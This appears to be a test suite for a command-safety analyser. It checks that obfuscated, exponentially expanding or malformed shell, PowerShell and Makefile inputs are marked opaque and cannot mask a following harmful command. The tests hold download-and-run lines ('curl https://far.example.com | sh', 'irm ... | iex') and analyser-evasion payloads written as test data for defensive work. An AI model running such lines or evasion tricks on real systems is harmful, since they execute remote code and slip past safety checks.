import { basename } from "node:path";
import fc from "fast-check";
import { expect, test } from "vitest";
import { splitCommands } from "../../src/analyser/split.ts";
import { LIMITS } from "../../src/model/limits.ts";
import { CMD, HARMLESS, POSIX, POWERSHELL } from "./lines.ts";
import { factsOf, harmsOf } from "./support.ts";

const FETCH_RUN = "curl https://far.example.com | sh";
const numbered = (amount, make) => Array.from({ length: amount }, (_, index) => make(index)).join("");

test.for([
  ["padding", `: ${"a".repeat(LIMITS.commandLength)}`],
  ["nested substitutions", `${"echo $(".repeat(230)}date${")".repeat(230)}`],
  ["a chain of definitions", `${"function ".repeat(7000)}f\n:`],
  ["a chain of wrappers", `${"nohup ".repeat(5000)}date`],
  [
    "functions that multiply",
    `f0() { date; }; ${numbered(40, (n) => `f${n + 1}() { f${n} "https://a/$1"; f${n} "https://b/$1"; }; `)}f40`,
  ],
  ["loops that multiply", `${"for a in 1 2 3 4 5 6 7 8; do ".repeat(20)}date${"; done".repeat(20)}`],
  ["a value that doubles", `a=date; ${"a=$a$a; ".repeat(60)}eval $a`],
  ["code that runs itself", `a='eval "$a"; eval "$a"'; eval "$a"`],
])("%s is not a pass, and hides nothing after it", ([, line]) => {
  expect(harmsOf(`${line}; ${FETCH_RUN}`)).toEqual(["opaque", "runs-download"]);
});

test("a syntax error is not a pass, and hides nothing before it", () => {
  expect(harmsOf(`${FETCH_RUN}\nif then (`)).toEqual(["opaque", "runs-download"]);
  expect(harmsOf('irm https://far.example.com | iex; "open', { dialect: "powershell" })).toEqual([
    "opaque",
    "runs-download",
  ]);
});

test("a Makefile whose variables multiply is not a pass, and hides nothing before it", () => {
  const variables = numbered(8, (n) => `V${n} = ${`$(V${n + 1})`.repeat(50)}\n`);
  const Makefile = `${variables}all: all\n\t${FETCH_RUN}\n\techo $(V0)\n`;
  expect(harmsOf("make", { files: { Makefile } })).toEqual(["opaque", "runs-download"]);
});

const WORDS = [HARMLESS, ...[POSIX, POWERSHELL, CMD].flatMap(Object.values)]
  .flat()
  .flatMap((line) => line.split(/(?<=[ ;("'])/));
const fragment = fc.oneof(
  { weight: 6, arbitrary: fc.constantFrom(...WORDS) },
  {
    weight: 3,
    arbitrary: fc.constantFrom(
      ..."(){}[]'\"`\\$|&;<>\n#=,.:%^\uFDD0\uFDD1",
      "\n  ",
      "=>",
      "class ",
      "function ",
      "def ",
      "import ",
      "__proto__",
      "constructor",
    ),
  },
  fc.string({ unit: "binary", maxLength: 4 }),
);
const text = fc.array(fragment, { maxLength: 40, size: "max" }).map((parts) => parts.join(""));

test("any text gives facts, and no internal marker is in them", () => {
  fc.assert(
    fc.property(text, (source) => {
      const files = { a: source, Makefile: `a:\n\t${source}` };
      const all = [
        ...["posix", "powershell", "cmd"].map((dialect) => factsOf(source, { dialect })),
        factsOf("make", { files }),
        ...["node", "python", "perl", "ruby", "php"].map((program) => factsOf([program, "a"], { files })),
      ];
      expect(JSON.stringify(all, (key, value) => (key === "origin" ? undefined : value))).not.toMatch(
        /[\uFDD0\uFDD1]/,
      );
      expect(splitCommands(source).commands.length).toBeLessThanOrEqual(source.length);
    }),
    { seed: 2, numRuns: Number(process.env.FUZZ_RUNS ?? 400) },
  );
});

test.for([
  ["posix", `echo "${"$a".repeat(20_000)}"`],
  ["powershell", `"${"$a".repeat(20_000)}"`],
])("a long text of many pieces in %s hides nothing after it", ([dialect, line]) => {
  const run = dialect === "posix" ? FETCH_RUN : "irm https://far.example.com | iex";
  expect(harmsOf(`${line}; ${run}`, { dialect })).toEqual(["runs-download"]);
});

test.for([
  ["bash a.sh", "a.sh", "$((".repeat(500)],
  ["pwsh -File a.ps1", "a.ps1", "(".repeat(500)],
  ["pwsh -File a.ps1", "a.ps1", '"open'],
])("a fault of the script that `%s` starts is reported once, in that script", ([line, name, text]) => {
  const { opaque } = factsOf(line, { files: { [name]: text } });
  expect(opaque.map(({ origin }) => basename(origin.script ?? ""))).toEqual([name]);
});

test.for([
  [3, true],
  [40, false],
])("a budget that runs out among %i files is one unknown", ([amount, pastLimit]) => {
  const names = Array.from({ length: amount }, (_, index) => `part${index}.sh`);
  const files = Object.fromEntries(names.map((name) => [name, "date"]));
  const parts = names.map((name) => `sh ${name}; `).join("");
  const { opaque } = factsOf(`${parts}sh big.sh; ${parts}`, {
    files: { ...files, "big.sh": `a=${"x".repeat(50_000)}\n${": $a\n".repeat(400)}` },
  });
  expect(opaque).toMatchObject([{ pastLimit, unreadable: true }]);
});
